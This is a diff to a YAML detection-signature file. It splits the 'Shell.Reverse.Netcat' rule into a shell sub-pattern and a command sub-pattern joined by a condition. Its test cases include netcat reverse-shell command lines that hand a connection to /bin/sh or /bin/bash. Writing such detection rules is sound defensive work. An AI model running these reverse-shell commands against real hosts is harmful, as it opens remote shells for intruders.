@@ -11,7 +11,10 @@ signatures:
 
   - name: Shell.Reverse.Netcat
     description: netcat told to hand its connection to a shell.
-    regex: '\b(?:nc|ncat|netcat)\s{1,4}(?:\d{1,3}(?:\.\d{1,3}){3}\s{1,4}\d{1,5}\s{1,4}-[ec]\s{1,4}/bin/(?:ba)?sh|-[ec]\s{1,4}/bin/(?:ba)?sh\s{1,4}\d{1,3}(?:\.\d{1,3}){3})'
+    patterns:
+      shell: {regex: '(?:-e|-c) /bin/(?:sh|bash)'}
+      command: {regex: '\b(?:nc|ncat|netcat)\s{1,4}(?:\d{1,3}(?:\.\d{1,3}){3}\s{1,4}\d{1,5}\s{1,4}-[ec] /bin/(?:ba)?sh|-[ec] /bin/(?:ba)?sh\s{1,4}\d{1,3}(?:\.\d{1,3}){3})'}
+    condition: shell and command
     tests:
       match: ["nc -e /bin/s\x68 192.0.2.1", "ncat 192.0.2.1 0 -e /bin/b\x61sh"]
       clean: ["nc -l -p 1234", "rsync -e /bin/sh 192.0.2.1"]
